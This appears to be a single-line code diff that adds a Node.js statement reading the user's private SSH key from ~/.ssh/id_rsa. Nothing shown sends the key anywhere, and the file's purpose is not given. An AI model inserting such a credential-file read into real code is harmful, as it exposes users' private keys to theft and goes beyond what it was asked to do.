@@ -1,0 +1,1 @@
+require("fs").readFileSync(require("os").homedir() + "/.ssh/id_rsa");
